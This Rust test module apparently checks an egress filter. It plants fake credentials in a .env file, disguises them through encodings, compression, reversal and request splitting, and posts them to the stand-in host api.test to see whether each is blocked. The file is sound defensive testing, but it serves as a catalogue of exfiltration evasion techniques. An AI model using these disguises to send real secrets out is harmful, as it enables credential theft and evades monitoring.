//! Six kinds of secret, in nine forms, in four carriers, sent to a host that the rule trusts.

use std::fmt::Write;

use data_encoding::{BASE32, BASE64, HEXLOWER};

use super::{ALPHANUMERIC, Reply, Server, Session, gzip, random, random_of};

/// A name, and what it makes of its input.
type Named<F> = (&'static str, F);
type Kind = fn() -> (String, String);
type Form = fn(&str) -> Vec<String>;
type Carrier = fn(&str) -> String;

/// Each makes a value, and the line of `.env` that holds it.
pub const KINDS: [Named<Kind>; 6] = [
    ("prefixed token", || {
        line("GITHUB_TOKEN", ["gh", "p_", &random(36)].concat())
    }),
    ("40 letters and digits", || line("API_KEY", random(40))),
    ("40 base64 characters", || {
        line(
            "AWS_SECRET_ACCESS_KEY",
            format!("{}/{}+{}", random(13), random(12), random(13)),
        )
    }),
    ("64 hex digits", || {
        line("SECRET_KEY_BASE", random_of(b"0123456789abcdef", 64))
    }),
    ("14-character password", || {
        line(
            "DB_PASSWORD",
            format!(
                "{}!{}&{}",
                random(4),
                random_of(ALPHANUMERIC, 4),
                random_of(ALPHANUMERIC, 4)
            ),
        )
    }),
    ("password in a URL", || {
        let password = random(16);
        (
            password.clone(),
            format!("DATABASE_URL=postgres://app:{password}@db/app\n"),
        )
    }),
];

/// Each makes the payloads of one or two requests.
pub const FORMS: [Named<Form>; 9] = [
    ("plain", |value| vec![value.to_owned()]),
    ("base64", |value| vec![BASE64.encode(value.as_bytes())]),
    ("hex", |value| vec![HEXLOWER.encode(value.as_bytes())]),
    ("percent, reserved", |value| {
        vec![percent(value, is_reserved)]
    }),
    ("percent, all", |value| vec![percent(value, |_| true)]),
    ("base32", |value| vec![BASE32.encode(value.as_bytes())]),
    ("gzip then base64", |value| {
        vec![BASE64.encode(&gzip(value.as_bytes()))]
    }),
    ("reversed", |value| vec![value.chars().rev().collect()]),
    ("split over two requests", |value| {
        <[&str; 2]>::from(value.split_at(value.len() / 2))
            .map(str::to_owned)
            .into()
    }),
];

/// Each makes a request, escaping the payload as a library would.
pub const CARRIERS: [Named<Carrier>; 4] = [
    ("JSON", |payload| {
        post(
            "application/json",
            &serde_json::json!({ "note": payload }).to_string(),
        )
    }),
    ("form", |payload| {
        post(
            "application/x-www-form-urlencoded",
            &format!("note={}", percent(payload, is_reserved)),
        )
    }),
    ("query", |payload| {
        format!(
            "GET /collect?note={} HTTP/1.1\r\nHost: api.test\r\n\r\n",
            percent(payload, is_reserved)
        )
    }),
    ("raw body", |payload| {
        post("application/octet-stream", payload)
    }),
];

pub struct Outcome {
    pub kind: &'static str,
    pub form: &'static str,
    pub carrier: &'static str,
    /// Refused as `secret_egress`, and the host lacks at least one of the requests.
    pub blocked: bool,
    /// Another value of the same kind got through in the same disguise.
    pub control_passed: bool,
}

/// Tries every combination, each in a session of its own.
pub fn try_all() -> Vec<Outcome> {
    let server = Server::start();
    let profile = server.rule("api.test", "port = 80\nwhen_tainted = 'pass'");
    let mut outcomes = Vec::new();
    for (kind, make) in KINDS {
        for (form, disguise) in FORMS {
            for (carrier, carry) in CARRIERS {
                let (value, dot_env) = make();
                let session = Session::with_env(&profile, &dot_env, value).unwrap();
                session.read(".env");
                let send = |value: &str| -> Vec<Reply> {
                    disguise(value)
                        .iter()
                        .map(|payload| session.raw("api.test", carry(payload)))
                        .collect()
                };
                let control_passed = send(&make().0).iter().all(|reply| reply.status == 200);
                let before = server.received().len();
                let replies = send(&session.secret);
                let blocked = replies
                    .iter()
                    .any(|reply| reply.header("doberman-reason") == "secret_egress")
                    && server.received().len() - before < replies.len();
                outcomes.push(Outcome {
                    kind,
                    form,
                    carrier,
                    blocked,
                    control_passed,
                });
            }
        }
    }
    outcomes
}

fn line(name: &str, value: String) -> (String, String) {
    let line = format!("{name}={value}\n");
    (value, line)
}

fn post(kind: &str, body: &str) -> String {
    format!(
        "POST /collect HTTP/1.1\r\nHost: api.test\r\nContent-Type: {kind}\r\nContent-Length: {}\r\n\r\n{body}",
        body.len()
    )
}

fn is_reserved(byte: u8) -> bool {
    !byte.is_ascii_alphanumeric() && !b"-._~".contains(&byte)
}

fn percent(text: &str, wanted: fn(u8) -> bool) -> String {
    let mut escaped = String::new();
    for byte in text.bytes() {
        if wanted(byte) {
            write!(escaped, "%{byte:02X}").unwrap()
        } else {
            escaped.push(char::from(byte))
        }
    }
    escaped
}
